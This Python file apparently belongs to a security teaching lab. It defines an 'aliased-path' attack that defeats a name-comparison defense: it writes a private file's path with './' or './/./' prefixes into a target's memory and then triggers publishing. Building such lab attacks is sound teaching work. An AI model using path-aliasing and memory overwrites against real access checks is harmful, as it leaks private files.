"""An attack for lab 8 alone: it gets past a defense that compares the key's name."""

from dataclasses import replace

from rewritelab.attacks import ATTACKS
from rewritelab.attacks.foothold import Foothold
from rewritelab.attacks.model import PRIVATE_FILE, Attacker


def _run(attacker: Attacker) -> None:
    target = Foothold.enter(attacker.connect(), attacker.copy)
    target.write(target.image.address("context"), f"{attacker.case}{PRIVATE_FILE}\0".encode())
    attacker.did("change the path", f"the page is now {attacker.case}{PRIVATE_FILE}")
    target.publisher.save()
    target.publisher.ask("publish")
    target.publisher.quit()


ALIASED_PATH = replace(
    ATTACKS["syscall-argument"],
    name="aliased-path",
    summary="names the private file in another way",
    run=_run,
    cases=("./", ".//./"),
)
